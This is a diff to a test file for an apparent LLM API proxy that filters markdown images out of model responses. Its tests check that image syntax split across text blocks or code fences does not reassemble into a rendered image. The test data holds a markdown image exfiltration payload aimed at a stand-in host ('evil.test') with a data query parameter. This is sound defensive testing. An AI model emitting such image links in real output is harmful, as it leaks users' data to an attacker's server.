@@ -1,4 +1,6 @@
 import fc from "fast-check";
+import MarkdownIt from "markdown-it";
+import OpenAI from "openai";
 import { describe, expect, test } from "vitest";
 import { ATTACKER, POLICY, TOOLS } from "../../../test/ways-in/office.js";
 import { anthropic, chat, FORMATS, formatEvents, responses } from "../../wire/index.js";
@@ -114,6 +116,20 @@ describe("Chat Completions", () => {
     expect(JSON.stringify(second)).not.toMatch(/tool_calls|\]\(https/);
   });
 
+  test.each([false, true])("structured output still parses, less its image (stream: %s)", async (stream) => {
+    const { url, script } = await start();
+    script.push({ text: JSON.stringify({ list: [["a < b"]], note: `"${IMAGE}"` }) });
+    const { completions } = new OpenAI({ baseURL: url, apiKey: TOKEN }).chat;
+    const request = { ...REQUEST, response_format: { type: "json_object" } };
+    const { choices } = await (stream
+      ? completions.stream(request).finalChatCompletion()
+      : completions.create(request));
+    expect(JSON.parse(choices[0].message.content)).toEqual({
+      list: [["a < b"]],
+      note: expect.not.stringContaining("](https"),
+    });
+  });
+
   test("a call that was cut off does not run", async () => {
     const [{ message }] = await choicesFor(choice(reply("", toBob()), { finish_reason: "length" }));
     expect(message).not.toHaveProperty("tool_calls");
@@ -188,12 +204,24 @@ describe("Responses", () => {
 });
 
 describe("Messages", () => {
-  test("an image split over two text blocks does not come together", async () => {
+  async function joined(...texts) {
     const { post, script } = await start();
-    const content = ["![x](", "//evil.test/p?d=1)"].map((text) => ({ type: "text", text }));
-    script.push(Response.json({ content }));
-    const body = await (await post(anthropic.path, REQUEST)).json();
-    expect(body.content.map(({ text }) => text).join("")).not.toContain("![x](//evil");
+    script.push(Response.json({ content: texts.map((text) => ({ type: "text", text })) }));
+    return (await (await post(anthropic.path, REQUEST)).json()).content.map(({ text }) => text).join("");
+  }
+
+  test.each([
+    ["![x](", "//evil.test/p?d=1)"],
+    ["Code: ", `~~~\n\n${IMAGE}\n~~~`],
+    ["~~~\n", `~~~\n${IMAGE}\n~~~`],
+  ])("the text blocks %j and %j do not join into an image", async (...texts) => {
+    expect(new MarkdownIt().render(await joined(...texts))).not.toContain("<img");
+  });
+
+  test("a sentence that citations split stays whole, and code after it is not lost", async () => {
+    expect(await joined("It is ", "**blue**", ". Run:", "```\n<a href=x>\n```")).toMatch(
+      /^It is \*\*blue\*\*\. Run:.*<a href=x>/s,
+    );
   });
 
   test.each([false, true])(
